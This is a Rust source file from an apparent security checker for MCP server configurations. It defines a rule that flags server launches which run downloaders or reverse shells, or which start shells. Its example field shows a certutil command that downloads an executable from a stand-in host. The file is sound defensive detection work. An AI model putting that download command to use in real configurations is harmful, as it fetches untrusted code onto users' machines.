use super::shared::command_subject;
use super::{Check, Rule};
use crate::client::{Config, Server};
use crate::finding::{Finding, Severity};
use crate::launch::{Action, Launch, Origin};
use crate::text::message;

pub(super) static RULE: Rule = Rule {
    id: "suspicious-command",
    title: "The launch is a downloader or a shell, not a server",
    reports: "Critical: a downloader or a reverse shell as the launch or within its script, and a shell that is given nothing \
        to run. Low: a shell that is given a script file. A script that only polls this machine with `curl` is not reported.",
    why: "An MCP server speaks a protocol on its standard input and output. A launch that fetches files or opens a shell \
        is there to do something else.",
    fix: "start the server itself, and install what it needs in a separate, reviewed step",
    example: r#"{"command": "certutil", "args": ["-urlcache", "-f", "https://a.example/a.exe", "a.exe"]}"#,
    cwe: 78,
    checks: &[Check::Server(check)],
};

fn check(_: &Config, server: &Server) -> Vec<Finding> {
    server.launches.iter().filter_map(|launch| worst(server, launch)).collect()
}

fn worst(server: &Server, launch: &Launch) -> Option<Finding> {
    let first = |wanted: fn(&Action) -> bool| launch.steps.iter().find(|step| wanted(&step.action));
    let finding = |severity, span, message| Finding::new(severity, span, command_subject(server, launch), message);
    let name = server.shown_name();
    // `pipe-to-shell` has said all there is to say of such a download.
    let is_piped = launch.feeds.iter().any(|feed| feed.origin == Origin::Downloaded);
    if let Some(step) = first(|action| matches!(action, Action::ReverseShell)) {
        Some(finding(
            Severity::Critical,
            step.word.span,
            message!("{} opens a shell to the network with {}", name, step.program),
        ))
    } else if let Some(step) = first(|action| matches!(action, Action::Download)).filter(|_| !is_piped) {
        Some(finding(Severity::Critical, step.word.span, message!("{} runs the downloader {}", name, step.program)))
    } else if let Some(step) = first(|action| matches!(action, Action::BareShell)) {
        Some(finding(
            Severity::Critical,
            step.word.span,
            message!("{} starts {} with nothing to run but its input", name, step.program),
        ))
    } else {
        let step = first(|action| matches!(action, Action::ShellScript))?;
        let message = message!("{} runs the shell script {}", name, step.word.shown());
        Some(
            finding(Severity::Low, step.word.span, message)
                .with_help("read the script: it runs with the user's rights".into()),
        )
    }
}
